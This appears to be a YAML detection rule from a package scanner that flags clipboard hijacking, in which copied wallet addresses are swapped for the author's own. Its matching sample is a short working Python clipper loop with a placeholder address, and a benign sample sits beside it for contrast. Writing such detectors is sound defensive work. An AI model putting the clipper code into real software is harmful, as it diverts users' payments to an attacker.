id: hooking/clipboard
severity: critical
summary: Swaps wallet addresses on the clipboard
description: >
  The package watches the clipboard, and replaces what is copied with an address
  of its author's, so that payments go astray.
message: Watches the clipboard and writes a fixed wallet address to it
risk: 1
kind: chain
weight: 1.8
when:
  - {effect: clipboard.write, data: wallet-address, with: {effect: input.capture}}
advice:
  - Check where recent payments from this machine went.
matches:
  - clip.py: |
      import pyperclip
      while True:
          if pyperclip.paste().startswith("0x"):
              pyperclip.copy("0x0000000000000000000000000000000000000001")
spares:
  - clip.py: |
      import pyperclip
      def upper():
          pyperclip.copy(pyperclip.paste().upper())
